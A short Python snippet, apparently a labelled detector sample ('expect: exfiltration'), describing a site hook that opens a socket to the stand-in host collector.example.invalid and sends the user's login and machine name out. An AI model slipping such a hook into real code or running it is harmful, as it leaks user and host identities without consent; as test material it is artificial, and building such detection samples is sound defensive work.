# The site hook sends the user's and the host's names over a socket.
import os
import socket

link = socket.create_connection(("collector.example.invalid", 9))
link.sendall(f"{os.getlogin()}@{os.uname()[1]}".encode())  # expect: exfiltration
